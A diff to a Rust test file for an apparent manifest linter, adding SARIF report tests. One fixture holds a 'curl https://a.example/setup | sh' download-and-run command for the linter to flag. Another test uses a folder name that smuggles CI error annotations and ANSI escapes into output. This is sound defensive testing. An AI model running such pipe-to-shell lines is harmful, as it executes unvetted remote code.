@@ -1,4 +1,4 @@
-//! The Markdown, GitLab and JUnit reports. `tests/integrations/` reads them with real parsers.
+//! The Markdown, GitLab, JUnit and SARIF reports. `tests/integrations/` reads them with real parsers.
 
 use std::collections::HashSet;
 
@@ -78,7 +78,8 @@ fn equal_findings_get_their_own_fingerprints_and_case_names() {
     assert_eq!(case_names(&report(&sandbox, "junit")).iter().collect::<HashSet<_>>().len(), 8);
 }
 
-#[cfg(unix)]
+// macOS refuses U+FFFF in a file name, and Windows the control characters.
+#[cfg(target_os = "linux")]
 #[test]
 fn names_and_values_stay_text() {
     let folder = "a\n::error::x ##[error]\u{1b}[31m`<b>\"&\u{ffff}";
@@ -116,4 +117,38 @@ fn forty_thousand_findings_on_a_line_fit_each_platform() {
 
     let issues: Vec<Value> = serde_json::from_str(&sandbox.read("out.json")).unwrap();
     assert_eq!(issues.iter().map(|issue| text(&issue["fingerprint"])).collect::<HashSet<_>>().len(), 40_002);
+}
+
+fn sarif_run(sandbox: &Sandbox, flags: &[&str]) -> Value {
+    let run = sandbox.run(&[&["--verbose", "--format", "sarif"], flags].concat());
+    serde_json::from_str::<Value>(&run.stdout).unwrap()["runs"][0].take()
+}
+
+#[test]
+fn a_security_rule_scores_high_only_if_all_its_findings_are_errors() {
+    const RULE: &str = "safety/download-run-by-shell";
+    let manifest = format!("{CLEAN}scripts:\n  setup: curl https://a.example/setup | sh\n");
+    let sandbox = packages(&[("a", &manifest), ("b", &manifest)]);
+    let score = |config: &str, flags: &[&str]| {
+        sandbox.write(".manifest-lint.yaml", config);
+        let run = sarif_run(&sandbox, flags);
+        let rule = run["tool"]["driver"]["rules"].as_array().unwrap().iter().find(|rule| rule["id"] == RULE);
+        text(&rule.unwrap()["properties"]["security-severity"]).to_owned()
+    };
+    assert_eq!(score("{}", &[]), "5.0");
+    assert_eq!(score("{}", &["--strict"]), "7.0");
+    assert_eq!(score(&format!("rules: {{{RULE}: error}}"), &[]), "7.0");
+    assert_eq!(score(&format!("rules: {{{RULE}: note}}"), &[]), "2.0");
+    assert_eq!(score(&format!("overrides: [{{paths: [a/**], rules: {{{RULE}: error}}}}]"), &[]), "5.0");
+}
+
+#[test]
+fn a_sarif_message_links_to_its_related_location_and_to_nothing_else() {
+    let run = sarif_run(&packages(&[("a", &format!("{CLEAN}x-[a](1): 1\nx-[a](1): 2\n"))]), &[]);
+    let result = &run["results"][0];
+    let message = text(&result["message"]["text"]);
+    assert!(message.ends_with("\nrelated: [first written here](1)"), "{message}");
+    assert_eq!(message.matches("](").count(), 1, "{message}");
+    assert_eq!(result["relatedLocations"][0]["id"], 1);
+    assert_eq!(result["relatedLocations"][0]["physicalLocation"]["region"]["startLine"], 3);
 }
